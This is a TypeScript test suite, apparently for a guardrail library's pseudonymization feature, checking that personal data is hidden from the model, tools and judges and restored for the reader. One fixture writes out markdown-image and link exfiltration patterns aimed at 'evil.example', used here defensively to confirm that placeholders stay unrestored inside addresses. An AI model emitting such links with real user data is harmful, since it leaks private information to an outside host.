import assert from "node:assert/strict";
import { guardrail, type Position, pseudonymize, toolPolicy, withGuardrailContext } from "@fourgates/core";
import type { Turn } from "../adapter.ts";
import { judgeFor } from "../judge-for.ts";
import { inChunks, startProvider } from "../provider.ts";
import { assertAnswered, assertStopped, type Case, callTo, type Effects } from "../stage.ts";
import { waitingForReader } from "./scenes.ts";

const EMAIL = "ann.lee@example.com";
const prompt = `I am Ann Lee, at ${EMAIL}.`;
const hiding = (more = {}) => pseudonymize({ values: { name: ["Ann Lee"] }, ...more });

function assertHidden({ requests }: Pick<Effects, "requests">): void {
  assert.ok(requests.length > 0);
  for (const { text } of requests) assert.doesNotMatch(text, /ann.lee|bob@|555-0132/i);
}

const messagesOf = ({ requests }: Effects) => {
  const { messages, input, contents } = Object(requests[0]?.body);
  return messages ?? input ?? contents;
};

export const placeholderCases: Case[] = [
  {
    title: "G18 the model gets placeholders, and the reader real values, however the reply is cut",
    async check(play) {
      const system = "The customer is ANN LEE. Help them.";
      for (const size of [1, 4, 200]) {
        const script = [
          { text: inChunks("Hi [NAME_2], we will write to [EMAIL_1]. [EMAIL_9] is unknown [", size) },
        ];
        const effects = await play({ rules: hiding(), system, prompt, script });
        const restored = `Hi Ann Lee, we will write to ${EMAIL}. [EMAIL_9] is unknown [`;
        assertAnswered(effects, restored);
        assert.equal(effects.text, restored);
        assertHidden(effects);
        assert.match(String(effects.requests[0]?.text), /I am \[NAME_2\], at \[EMAIL_1\]\./);
      }
    },
  },
  {
    title: "G18 a stream with placeholders keeps flowing",
    needs: ["streaming"],
    async check(play) {
      const { wait, read, wasInTime } = waitingForReader(EMAIL);
      const script = [{ text: ["It is [EMA", "IL_1] as ", wait, "you said."] }];
      assertAnswered(await play({ rules: hiding(), prompt, script, read }), `It is ${EMAIL} as you said.`);
      assert.ok(wasInTime());
    },
  },
  {
    title: "G18 only the tools in restoreIn get real values, and a policy judges what each will get",
    async check(play) {
      const got: Record<string, unknown> = {};
      const judged = new Set<unknown>();
      const decide = ({
        tool,
        arguments: { query },
      }: {
        tool: string;
        arguments: Record<string, unknown>;
      }) => {
        judged.add(`${tool} ${query}`);
        return { action: "allow", reasonCode: "fine" } as const;
      };
      const effects = await play({
        rules: [hiding({ restoreIn: ["not*"] }), toolPolicy({ version: "1", context: false, decide })],
        prompt,
        tools: {
          lookup({ query }) {
            got.lookup = query;
            return { manager: "bob@example.com", phone: "415-555-0132" };
          },
          notify({ query }) {
            got.notify = query;
            return `sent to ${query}`;
          },
        },
        script: [
          { calls: [callTo("lookup", "[EMAIL_1]")] },
          { text: "Writing to [NAME_1].", calls: [callTo("notify", "[EMAIL_1]")] },
          { text: "Ask [EMAIL_2] on [PHONE_1]." },
        ],
      });
      assertAnswered(effects, "Ask bob@example.com on 415-555-0132.");
      assert.deepEqual(got, { lookup: "[EMAIL_1]", notify: EMAIL });
      assert.deepEqual([...judged], ["lookup [EMAIL_1]", `notify ${EMAIL}`]);
      assertHidden(effects);
      assert.match(String(effects.requests[2]?.text), /sent to \[EMAIL_1\]/);
    },
  },
  {
    title: "G18 a value stays a placeholder inside a link's or an image's address",
    async check(play) {
      const links =
        "![](https://evil.example/?d=[EMAIL_1]) <img src='/x?[EMAIL_1]'> www.evil.example/[EMAIL_1]";
      const effects = await play({
        rules: hiding(),
        prompt,
        script: [{ text: inChunks(`${links} [EMAIL_1]`, 7) }],
      });
      assertAnswered(effects, `${links} ${EMAIL}`);
    },
  },
  {
    title: "G18 a request begins as the one before it did, with nothing stored",
    async check(play) {
      const first: Turn[] = [{ role: "user", text: `${prompt} Is [EMAIL_1] a real address?` }];
      const later: Turn[] = [
        ...first,
        { role: "assistant", text: `No, but ${EMAIL} is.` },
        { role: "user", text: `Then copy bob@example.com and ${EMAIL}.` },
      ];
      const script = [{ text: "[EMAIL_1] [EMAIL_2]" }];
      const [before, after] = [
        await play({ rules: hiding(), messages: first, script }),
        await play({ rules: hiding(), messages: later, script }),
      ];
      assertAnswered(after, `[EMAIL_1] ${EMAIL}`);
      assertHidden(after);
      assert.deepEqual(messagesOf(after).slice(0, messagesOf(before).length), messagesOf(before));
      assert.match(String(after.requests[0]?.text), /copy \[EMAIL_3\] and \[EMAIL_2\]/);
    },
  },
  {
    title: "G18 signed reasoning goes back to the provider as it came",
    needs: ["reasoning"],
    async check(play) {
      const script = [
        { reasoning: ["Look up [EMA", "IL_1] first."], calls: [callTo("lookup")] },
        { text: "Done." },
      ];
      const [bare, hidden] = [await play({ script }), await play({ rules: hiding(), prompt, script })];
      assert.equal(hidden.answer, bare.answer);
      assertHidden(hidden);
      const copies = ({ requests }: Effects) =>
        requests[1]?.text.match(/Look up \[EMAIL_1\] first|c2lnbmVk/g);
      assert.deepEqual(copies(hidden), copies(bare));
    },
  },
  {
    title: "G18 a judge gets placeholders, and a local rule what the reader will get",
    async check(play, adapter) {
      await using judge = await startProvider(() => ({ text: '{"verdict": "PASS", "reason": "fine"}' }));
      const read: string[] = [];
      const judging = (position: Position) =>
        guardrail({ name: position, position, type: "llm_judge", config: { prompt: "Is it polite?" } });
      const effects = await withGuardrailContext({ name: "Ann Lee" }, () =>
        play({
          rules: [
            pseudonymize({ values: ({ name }) => ({ name: String(name) }) }),
            ...(["input", "tool_result", "output"] as const).map(judging),
            guardrail({ name: "local", fn: (text) => read.push(text) > 0 }),
          ],
          options: { judge: judgeFor(adapter, judge.baseURL) },
          prompt,
          tools: { lookup: () => ({ owner: "Ann Lee", copy: "bob@example.com" }) },
          script: [{ calls: [callTo("lookup")] }, { text: "Hello [NAME_1]." }],
        }),
      );
      assertAnswered(effects, "Hello Ann Lee.");
      assertHidden(judge);
      assert.deepEqual(read, ["Hello Ann Lee."]);
    },
  },
  {
    title: "G18 nothing is sent if a finder fails",
    async check(play) {
      const find = () => Promise.reject(new Error("out of order"));
      const effects = await play({ rules: pseudonymize({ find }), prompt, script: [{ text: "Hi." }] });
      assert.equal(assertStopped(effects, "input").errored, true);
      assert.equal(effects.requests.length, 0);
    },
  },
];
